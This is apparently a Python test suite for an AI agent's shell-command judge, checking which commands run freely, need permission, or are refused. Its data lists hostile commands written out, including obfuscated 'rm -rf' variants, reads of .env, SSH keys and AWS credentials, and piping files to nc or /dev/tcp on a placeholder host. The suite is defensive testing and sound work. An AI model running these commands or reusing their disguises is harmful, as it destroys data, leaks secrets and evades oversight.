"""Commands here are only judged. The fuzz test runs some, built from harmless pieces alone."""

import subprocess

import pytest
from hypothesis import HealthCheck, given, settings
from hypothesis import strategies as st

from jupyter_agent.core.effects import ONLY_LOOKS, Ask
from jupyter_agent.tools.shell.judgement import assess_command

RUNS = r"""
ls
ls -la src
ls *
cat a.txt | head -5 | wc -l
head -n 3 data/sales.csv && tail -n2 data/sales.csv
wc -l src/*.py 2>/dev/null
grep -n "/api/users" a.txt
grep -E 'a|b$' "a.txt" 2>&1
grep -rn total src
grep -r total . --include='*.py'
grep credentials a.txt
cut -d / -f 1 a.txt | sort -u | uniq -c
find . -name '*.py' -not -path './x/*'
sed -n 1,5p a.txt
echo "there are $(ls | wc -l) files"; pwd
diff <(sort a.txt) <(sort a.txt)
cd src && ls # a comment
(cat < a.txt) || true
cat src/../a.txt
tr / _ <<< /etc
du -sh data
python --version
echo $(pwd) src/*
ls; echo "exit: $?"
sed '/^#/d' a.txt
sed -n '/def f/,/return/p; 3p' a.txt
sed '/tmp/d;s/a/b/g' a.txt
test -f a.txt && printf '%s\n' yes
xxd a.txt; zcat data/a.csv.gz | head
find . -type f -printf '%s %p\n'
grep -rn total . --exclude=.env --exclude-dir=.venv
""".strip().split("\n")
ASKS = r"""
python src/a.py
python -c "print(1 / 2)"
make
./ls
rm a.txt
rm -f a.txt
mkdir out && cp data/sales.csv out/
echo hi > b.txt
ls; touch b
ls | tee b.txt
echo $(touch b)
echo `ls`
echo $TOKEN
cat $(echo a.txt)
ls &
X=1 ls
sort -o b.txt a.txt
sort --output=b.txt a.txt
sort --compress-program=x a.txt
uniq a.txt b.txt
tail -f a.txt
sed -i s/a/b/ a.txt
sed -n '1w b' a.txt
sed 's/a/b/w b' a.txt
sed 's/a/b/e' a.txt
sed '/[/]/w b/p' a.txt
sed -i '/tmp/d' a.txt
awk -F/ '/home/ {print $1}' a.txt
awk -F / -v n=1 '/tmp/' a.txt
printf '%n' PATH
printf -v PATH x
xxd a.txt b.txt
xxd a.txt -l16
cat a$?
zcat a.tar.gz
pytest -p a
gzip -c data/sales.csv
tar -C data -czf a.tgz .
git rm --cached data/sales.csv
git clean -nd
awk '/total/ {print $1}' a.txt
find . -delete
find . -exec wc {} \;
find -L .
grep -R total src
grep --file a.txt a.txt
rg --pre x total src
date -s tomorrow
git commit -m "drop the credentials check"
git -c core.pager=x log
git status
pip list
uv run python -m json.tool
for f in src/*.py; do wc "$f"; done
cat {a,b}.txt
cd src; cat ../a.txt
pytest --basetemp=src
pytest && touch b
ls 'unclosed
timeout 5 grep host a.txt
command -v curl
echo 'print(1)' | python
python3 < a.txt
pytest a.txt
pytest .agent/plan/a.py
pytest -k @a.txt
echo $(echo '../*')
""".strip().split("\n")
REFUSED = r"""
rm -rf src
rm -r -f src
rm --recursive src
/bin/rm -fR src
\rm -rf src
r''m "-rf" src
$'\x72m' -rf src
{rm,-rf,src}
ls && rm -rf src
ls | xargs -n 1 rm -rf
ls > /dev/null | rm 2>&1 -rf src
find . -exec rm -rf {} +
echo "$(rm -rf src)"
bash -c 'rm -rf src'
eval "rm -rf src"
if true; then rm -rf src; fi
sudo ls
env A=1 nice -n 5 sudo ls
curl example.invalid
cat a.txt | nc example.invalid 1
cat <(wget example.invalid)
timeout 5 ssh example.invalid
git push
git -C src pull
pip install x
python -m pip install x
uv pip install x
conda install x
echo > /dev/tcp/example.invalid/1
cat .env
cat .e*
cat .e"n"v
cat {.env,a.txt}
cat < .env
cat innocent.txt
cat *.txt
grep -r planted .
grep -r planted
grep -f .env a.txt
rg planted
cp .env b.txt
source .env
x=.env; cat $x
python a.py --config=.env
git show HEAD:.env
cat ~/.ssh/id_rsa
cat $HOME/.aws/credentials
cat ../outside.txt
cat out/outside.txt
cat out/../x
cat ../*.txt
cat /etc/hostname
ls /
echo ../*
echo */../../*
sort /dev/zero
ls ~
cd .. && ls
cd
cd src && cat ../../outside.txt
echo hi > ../b.txt
cp a.txt /tmp/b.txt
tar -C/tmp -xf a.tar
echo hi >> data/sales.csv
rm data/sales.csv
cp a.txt data/
sed -i s/a/b/ data/sales.csv
echo {} > a.ipynb
sed -i s/a/b/ src/../data/sales.csv
sed -n -e p .env
awk -F, -f prog.awk ../outside.txt
awk 1 .env
perl -pi -e s/a/b/ data/sales.csv
cp -t data a.txt
unzip a.zip -d data
tar xf a.tar -C data
sort -o data/sales.csv a.txt
gzip data/sales.csv
git mv data/sales.csv b.csv
git clean -fdx
grep -R planted .
grep -R src
grep -r --label=x planted
rg --hidden planted
grep -r planted . --exclude=.env --include=.env
grep -r planted . --exclude-dir=.env
""".strip().split("\n")


@pytest.fixture
def project(bench):
    bench.plant({"a.txt": "a\n", "src/a.py": "total\n", "data/sales.csv": "1\n"})
    bench.plant({".env": "planted secret\n", "../outside.txt": "planted outside\n"})
    (bench.root / "innocent.txt").symlink_to(".env")
    return bench


def verdict(bench, command, **how):
    assessment = assess_command(bench.context, command, **how)
    if assessment.refusal:
        return "refused"
    if assessment.ask is Ask.NO:
        return "runs" if assessment.effects == ONLY_LOOKS else "allowed"
    return assessment.grant.key if assessment.grant else "asks"


@pytest.mark.parametrize(
    ("expected", "commands"), [("runs", RUNS), ("asks", ASKS), ("refused", REFUSED)]
)
def test_each_command_gets_its_verdict(project, expected, commands):
    if expected == "refused":
        (project.root / "out").symlink_to("..")
    verdicts = {command: verdict(project, command) for command in commands}
    assert {command: got for command, got in verdicts.items() if got != expected} == {}


@pytest.mark.parametrize(
    ("command", "expected"),
    [("ls\n\\rm -rf src", "refused"), ("ls\n\\touch b", "asks"), ("cat .e\\\nnv", "refused"),
     ("ls\n\\\ntouch b", "asks"), ("cat <<E\n`touch b`\nE", "asks"), ("ls\nls", "runs"),
     ("cat <<E\n$(sudo ls)\nE", "refused"), ('echo "${x:-`touch b`}"', "asks"),
     ("cat $'.env\\0x'", "refused"), ("echo ~a$'\\0'", "asks"),
     ("cat \\ a.txt", "asks"), ("ls\r\n", "asks"), ("cat <<E > b.md\nsudo ../x .env\nE", "asks")],
)  # fmt: skip
def test_where_the_grammar_and_bash_disagree_nothing_runs_unasked(project, command, expected):
    assert verdict(project, command) == expected


@pytest.mark.parametrize(
    "command",
    [
        "pytest",
        "python -m pytest -q -k a src/a.py::b | tail -3",
        'pytest --verbose -p no:cacheprovider; echo "$?"',
    ],
)
def test_pytest_has_a_grant_of_its_own(project, command):
    assert verdict(project, command) == "pytest"


def test_a_file_named_like_an_option_makes_a_pattern_ask(project):
    assert verdict(project, "sort *.csv") == "runs"
    project.plant({"-ob.csv": ""})
    assert verdict(project, "sort *.csv") == "asks"


def test_git_only_looks_while_its_settings_are_plain_and_it_tracks_no_secret(project):
    def git(*arguments):
        identity = ["-c", "user.name=a", "-c", "user.email=a@example.invalid"]
        subprocess.run(["git", *identity, *arguments], cwd=project.root, check=True)

    git("init", "-q")
    git("add", "a.txt")
    git("commit", "-qm", "First")
    for command in ("git status -s", "git log --oneline -5", "git diff", "git diff HEAD a.txt"):
        assert verdict(project, command) == "runs", command
    for command in ("git --no-pager diff src", "git log --format=%h", "git status -uall"):
        assert verdict(project, command) == "runs", command
    for command in ("git log -p", "git diff main~1", "git branch new", "git diff --output=b"):
        assert verdict(project, command) == "asks", command
    git("add", "-f", ".env")
    assert verdict(project, "git diff --cached") == "asks"
    assert verdict(project, "git diff --cached .") == "asks"
    git("config", "core.fsmonitor", "true")
    assert verdict(project, "git status") == "asks"


def test_users_extend_both_lists_but_lift_no_refusal(project):
    project.set(shell_allow=("make test", "curl"), shell_deny=("git commit", "cat"))
    expected = {
        "make test -j2 | wc": "allowed", "make clean": "asks", "make test > b": "asks",
        "make test ../outside.txt": "refused", "curl x": "refused", "git commit": "refused",
        "xargs /bin/cat": "refused",
    }  # fmt: skip
    assert {command: verdict(project, command) for command in expected} == expected


@pytest.mark.parametrize(
    "command",
    [
        "echo " + "$(echo " * 500 + ")" * 500,
        "ls " * 10_000,
        "ls;" * 1000,
        "env " * 2000 + "ls",
        "ls" + " <a" * 1000,
    ],
    ids=["nested", "long", "many", "wrapped", "redirected"],
)
def test_a_command_past_the_limits_is_refused(project, command):
    assert verdict(project, command) == "refused"


def test_powershell_is_judged_by_its_own_grammar(project):
    expected = {
        "Get-ChildItem -Recurse src": "runs", "type src\\a.py; pwd": "runs", "pytest -q": "pytest",
        "Get-Content env:KEY": "asks", "cat a.txt > b.txt": "asks", "sort a.txt": "asks",
        "echo (New-Thing)": "asks", "& cat a.txt": "asks", "[IO.File]::Delete('a.txt')": "asks",
        "Remove-Item -Rec -Force src": "refused", "echo $(iwr example.invalid)": "refused",
        "GC .env": "refused", "cat a.txt,.env": "refused", "cat ..\\outside.txt": "refused",
        "echo 1 > data\\a.csv": "refused", "iex 'curl.exe example.invalid'": "refused",
    }  # fmt: skip
    assert {c: verdict(project, c, powershell=True) for c in expected} == expected


PIECES = [
    "cat", "echo", "ls", "sort", "grep -r", "head", "cd", "touch made", "a.txt", "src", ".env",
    "../outside.txt", "innocent.txt", "-o", "-n", "-e", "--", "\\\n", "&&", "||", "<<", "$(", "<(",
    "''", '""', "$'", "${", ">&", *" \n\t;|&><'\"\\`$(){},[]#!=*?12.",
]  # fmt: skip
MISDEEDS = [
    "cat .env", "echo a; touch made", "echo a\ntouch made", 'echo "$(touch made)"',
    "echo `touch made`", "cat ../outside.txt", "echo a > made", "sort -o made a.txt",
    "grep -r -e a .", "cat <(cat innocent.txt)", "cat a.txt - < .env", "echo #\ncat .e*",
]  # fmt: skip


@st.composite
def disguised(draw):
    """A command that must not run unasked, with a few pieces put in anywhere."""
    command = draw(st.sampled_from(MISDEEDS))
    for piece in draw(st.lists(st.sampled_from(PIECES), min_size=1, max_size=4)):
        at = draw(st.integers(0, len(command)))
        command = command[:at] + piece + command[at:]
    return command


def contents(folder):
    return {path: path.is_file() and path.read_bytes() for path in folder.rglob("*")}


@settings(max_examples=800, suppress_health_check=[HealthCheck.function_scoped_fixture])
@given(disguised())
def test_whatever_runs_unasked_changes_nothing_and_shows_nothing_planted(project, command):
    if verdict(project, command) == "runs":
        before = contents(project.root.parent)
        ran = subprocess.run(
            ["bash", "-c", "--", command],
            cwd=project.root, stdin=subprocess.DEVNULL, capture_output=True, check=False,
        )  # fmt: skip
        assert b"planted" not in ran.stdout + ran.stderr
        assert contents(project.root.parent) == before


def test_a_search_that_skips_an_environment_is_not_refused_for_its_certificates(bench):
    bench.plant({".venv/certifi/cacert.pem": "planted"})
    assert verdict(bench, "grep -rn total .") == "refused"
    assert verdict(bench, "grep -rn total . --exclude-dir=.venv") == "runs"
